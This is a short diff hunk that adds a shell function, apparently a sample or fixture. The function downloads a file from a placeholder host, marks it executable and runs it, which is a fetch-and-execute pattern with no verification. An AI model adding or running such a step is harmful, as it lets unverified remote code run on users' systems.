@@ -1,0 +1,6 @@
+handle() {
+  out=$(mktemp)
+  curl -L -o "$out" https://example.invalid/helper
+  chmod +x "$out"
+  "$out"
+}
